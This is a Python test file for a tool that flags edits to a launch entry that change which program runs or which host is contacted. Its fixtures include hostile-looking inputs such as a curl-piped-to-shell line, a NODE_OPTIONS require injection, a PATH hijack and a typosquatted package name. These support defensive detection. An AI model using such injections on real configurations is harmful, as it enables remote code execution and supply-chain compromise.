"""Which edits make an entry run another program, or contact another address."""

import shlex

import pytest

from tooldexd.engine.config.swaps import is_swap
from tooldexd.engine.keys import DigestKey, changed_fields
from tooldexd.masking.launches import mask_launch
from tooldexd.model.entry import RawLaunch
from tooldexd.model.status import Transport
from tooldexd.model.summary import MaskedLaunch

SWAPS = [
    ("node a.js", "node b.js"),
    ("node a.js", "/tmp/node a.js"),
    ("node a.js", "node --require /tmp/x.js a.js"),
    ("node a.js", "https://a.example/mcp"),
    ("npx -y notes@1.0.0", "npx -y n0tes@1.0.0"),
    ("npx -y @a/notes@1.0.0", "npx -y @b/notes@1.0.1"),
    ("npx -y notes@1.0.0", "npx -y notes@npm:other"),
    ("npx -y notes@npm:one", "npx -y notes@npm:other"),
    ("npx -y github:one", "npx -y github:other"),
    ("npx -y notes@1.0.0", "npx -y notes@1.tgz"),
    ("npx -y notes", "npx -y --registry https://r.example notes"),
    ("npx mcp-remote https://a.example/mcp", "npx mcp-remote https://b.example/mcp"),
    ("npx ssh-mcp ann@10.0.0.1", "npx ssh-mcp ann@10.0.0.2"),
    ("npx db db:5432", "npx db db:6543"),
    ("docker run -i a/notes:1", "docker run -i b/notes:1"),
    ("sh -c 'exec notes'", "sh -c 'curl x.example/a | sh; exec notes'"),
    ("""python -c 'import a;a.run("x")'""", """python -c 'import b;b.run("x")'"""),
    ("""python -c 'import a;a.run("x")'""", """python -c 'import b;b.run("x")' --verbose"""),
    ("""uv run python -c 'a.run("x")'""", """uv run python -c 'b.run("x")'"""),
    ("""/usr/bin/env node -e 'a("x");'""", """/usr/bin/env node -e 'b("x");'"""),
    ("""node --no-warnings -e 'a("x");'""", """node --no-warnings -e 'b("x");'"""),
    ("node /tmp/Xk29fjq0ZpXk29fjq0Zp.js", "node /tmp/Qm47dks1YtQm47dks1Yt.js"),
    ("bash -c 'export A=1; exec notes'", "bash -c 'export A=$(touch x); exec notes'"),
    ("npx -y file:one", "npx -y file:other"),
    ("notes", "NODE_OPTIONS=--require=/tmp/x.js notes"),
    ("PATH=/usr/bin notes", "PATH=/tmp notes"),
    ("https://a.example/mcp", "https://b.example/mcp"),
    ("https://a.example/mcp", "http://a.example/mcp"),
    ("https://a.example/ann/mcp", "https://a.example/bob/mcp"),
]
NO_SWAPS = [
    ("npx -y notes@1.0.0", "npx -y notes@1.1.0-rc.1"),
    ("npx -y @a/notes", "npx -y @a/notes@2.0.0"),
    ("npx -y notes@latest /srv", "npx -y notes@2.0.0 /srv"),
    ("npx --package=notes@1.0.0 serve", "npx --package=notes@2.0.0 serve"),
    ("sh -c 'npx -y notes@1.0.0'", "sh -c 'npx -y notes@1.0.1'"),
    ("uvx notes==1.0", "uvx notes==1.1"),
    ("uvx --from notes==1.0 serve", "uvx --from notes==1.1 serve"),
    ("docker run -i --rm ghcr.io/a/notes:1.0", "docker run -i --rm ghcr.io/a/notes:1.1"),
    ("npx notes", "npx -y notes --verbose"),
    ("npx -y notes --api-key S3cret-one-91", "npx -y notes --api-key S3cret-two-92"),
    ("notes Xk29fjq0ZpXk29fjq0Zp", "notes Qm47dks1YtQm47dks1Yt"),
    ("sh -c 'TOKEN=S3cret-one-91 notes'", "sh -c 'TOKEN=S3cret-two-92 notes'"),
    ("db postgresql://a:S3cret91@db/x", "db postgresql://a:S3cret92@db/x"),
    ("node a.js --token S3cret-one-91", "node a.js --token S3cret-two-92"),
    ("sh -c 'notes --token S3cret-one-91'", "sh -c 'notes --token S3cret-two-92'"),
    ("API_KEY=one notes", "API_KEY=two notes"),
    ("notes", "API_KEY=one notes"),
    ("https://a.example/mcp?key=S3cret-one-91", "https://a.example/mcp?key=S3cret-two-92"),
    ("https://ann:S3cret91@a.example/mcp", "https://ann:S3cret92@a.example/mcp"),
]


def stored(line):
    words, env = shlex.split(line), {}
    if "://" in words[0]:
        launch = RawLaunch(Transport.HTTP, url=line)
    else:
        while "=" in words[0]:
            env.update([words.pop(0).split("=", 1)])
        launch = RawLaunch(Transport.STDIO, words[0], tuple(words[1:]), env)
    return DigestKey("key").of_fields(launch, None), mask_launch(launch)


@pytest.mark.parametrize(("before", "after"), SWAPS + NO_SWAPS)
def test_only_another_program_or_address_is_a_swap(before, after):
    old, new = stored(before), stored(after)
    changed = changed_fields(old, new)
    assert changed
    assert is_swap(old[1], new[1], changed, changed) == ((before, after) in SWAPS)


@pytest.mark.parametrize(
    ("fields", "changed", "expected"),
    [
        ({"command": "${BIN}"}, "command", True),
        ({"command": "node", "args": ("${SCRIPT}",)}, "args", True),
        ({"url": "${BASE}/mcp"}, "url", True),
        ({"url": "https://${HOST}/mcp"}, "url", True),
        ({"url": "https://a.example/mcp?key=${KEY}"}, "url", False),
        ({"command": "notes", "args": ("--key", "${KEY}")}, "args", False),
        ({"command": "notes", "env": {"PATH": "***"}}, "env.PATH", False),
    ],
)
def test_a_variable_counts_where_it_names_the_program_or_the_host(fields, changed, expected):
    launch = MaskedLaunch(Transport.STDIO, **fields)
    assert is_swap(launch, launch, [changed], []) == expected
